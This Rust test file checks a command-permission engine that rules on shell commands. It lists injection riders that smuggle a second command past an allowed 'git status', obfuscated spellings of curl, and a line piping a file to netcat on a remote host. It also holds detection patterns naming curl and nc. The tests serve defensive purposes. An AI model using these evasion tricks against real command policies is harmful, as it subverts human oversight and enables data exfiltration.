//! Literals, prefixes and classes against commands that try to pass for others.

use pinfold_manifest::Verdict::{self, *};
use pinfold_manifest::World;
use serde_json::json;

use crate::{brief, clean, decide, example, tainted, world};

fn run(world: &World, command: &str) -> Verdict {
    decide(world, "Bash", json!({ "command": command }), clean()).verdict
}

const RIDERS: &[&str] = &[
    "; touch x",
    " && touch x",
    " || touch x",
    " | sh",
    " & touch x",
    "\ntouch x",
    " $(touch x)",
    " \"$(touch x)\"",
    " `touch x`",
    " <(touch x)",
    " > x",
    " #'\ntouch x #'",
    " $'\\'' ; touch x #'",
    " \\\\; touch x",
    " >/dev/nullx",
    " >&1x",
    " 2>&1; touch x",
    "\\ /../x",
    "-other",
];

#[test]
fn nothing_rides_on_a_literal_a_prefix_a_pattern_or_a_lenient_class() {
    let shell = "base_actions: [{ name: sh, action_type: Command, side_effect: Process";
    let scoped = |scope| {
        let form = format!("{{ name: it, base_action: sh, args: {{ command: {scope} }} }}");
        world(&format!("{shell} }}]\nscoped_capabilities: [{form}]"))
    };
    let pattern = "arg_constraints: { command: { pattern: '^git status( |$)' } }";
    let worlds = [
        scoped("!Literal git status"),
        scoped("!Input { prefix: git status }"),
        world(&format!("{shell}, {pattern} }}]")),
        example(0),
    ];
    for (index, world) in worlds.iter().enumerate() {
        assert_eq!(run(world, "git status"), Allow);
        assert_eq!(run(world, "git status -- 'a;b'") == Allow, index > 0);
        for rider in RIDERS {
            assert_ne!(run(world, &format!("git status{rider}")), Allow, "{index}: {rider}");
        }
    }
}

#[test]
fn a_line_of_lenient_commands_is_lenient() {
    let world = example(0);
    assert_eq!(run(&world, "cargo build && cargo  test 2>&1\nls >/dev/null"), Allow);
    for other in
        ["lsblk", "'ls /../x'", "LD_PRELOAD=x ls", "xargs ls", "./ls", "", "cargo test; make"]
    {
        assert_eq!(run(&world, other), Ask, "{other}");
    }
}

#[test]
fn a_strict_class_is_found_wherever_it_hides() {
    let world = world(
        "base_actions:
  - { name: Bash, action_type: Command, side_effect: Process }
  - { name: online, action_type: Command, side_effect: Network }
command_classes: [{ action: Bash, classes: [{ to: online, patterns: ['curl ', '| nc'] }] }]",
    );
    let run = |command| brief(decide(&world, "Bash", json!({ "command": command }), tainted()));
    for harmless in ["ls", "echo libcurl x", "ls *.rs > $OUT", "[ -f x ] && ls"] {
        assert_eq!(run(harmless), "ALLOW declared", "{harmless}");
    }
    for hidden in [
        "curl",
        "ls;curl\texample.com",
        "/usr/bin/curl example.com",
        "c''u\"r\"\\l example.com",
        "cu\\\nrl example.com",
        "echo \"$(curl example.com)\"",
        "echo `curl`",
        "sh -c 'cu\"\"rl example.com'",
        "$(echo cu)rl example.com",
        "A=rl; cu$A example.com",
        "/usr/bin/cur? example.com",
        "eval $X",
        "cat x |  nc example.com 80",
    ] {
        assert_eq!(run(hidden), "DENY taint_floor", "{hidden}");
    }
}

#[test]
fn a_command_cannot_ask_to_outlast_its_timeout() {
    let world = world(
        "base_actions: [{ name: sh, action_type: Command, side_effect: Process }]
budget: { command_timeout_ms: 500 }",
    );
    let run = |key: &str, value| {
        brief(decide(&world, "Bash", json!({ "command": "ls", key: value }), clean()))
    };
    assert_eq!(run("timeout", json!(500)), "ALLOW declared");
    assert_eq!(run("timeout", json!(501)), "DENY command_timeout_ms");
    assert_eq!(run("run_in_background", json!(true)), "DENY command_timeout_ms");
    assert_eq!(world.kernel_rules().command_timeout.unwrap().as_millis(), 500);
}

#[test]
fn a_scope_is_classified_like_its_base_unless_it_lists_its_commands() {
    let world = world(
        "base_actions:
  - { name: sh, action_type: Command, side_effect: Process }
  - { name: rare, action_type: Command, side_effect: Process, approval_required: true }
scoped_capabilities:
  - { name: test, base_action: sh, args: { command: !Literal make } }
  - { name: any, base_action: sh, args: { command: ActorInput } }
command_classes: [{ action: sh, default_to: rare }]",
    );
    assert_eq!((run(&world, "make"), run(&world, "ls")), (Allow, Ask));
}

#[test]
fn only_a_programs_name_counts_as_computed() {
    let world = example(0);
    let in_a_tainted_session =
        |line| decide(&world, "Bash", json!({ "command": line }), tainted()).verdict;
    for line in ["ls $(pwd)/*.rs", "echo $(date) $HOME", "cat >a <<'EOF'\n* it\n{\"a\":1}\nEOF"] {
        assert_eq!(in_a_tainted_session(line), Ask, "{line}");
    }
    for line in [
        "$(echo x) a",
        "A=$(pwd) $x",
        "echo $($x)",
        "echo $(case a in a) $x;; esac)",
        "cat <<'EOF'\nit\nEOF\n$x",
        "cat <<'EOF' | $x\nit\nEOF",
        "cat <<EOF\n$($x)\nEOF",
        "cat <<<'a'\n$x",
        ": ${y:-\ncat <<'E'\n}\n$x",
        ": \"$(: \"\ncat <<'E'\n\")\"\n$x",
        "{\ncat <<'E'\n$x\nE\n} | bash",
        "if true; then\ncat <<'E'\n$x\nE\nfi | bash",
        "echo $(case a in\na) $x;; esac)",
        "ls # ; cat <<'E'\n$x",
        "cat <<'E' \"a\nb\"; $x",
        "bash <<'EOF'\n$x\nEOF",
        "grep a <<A\ncat <<'B'\nA\n$x",
    ] {
        assert_eq!(in_a_tainted_session(line), Deny, "{line}");
    }
}
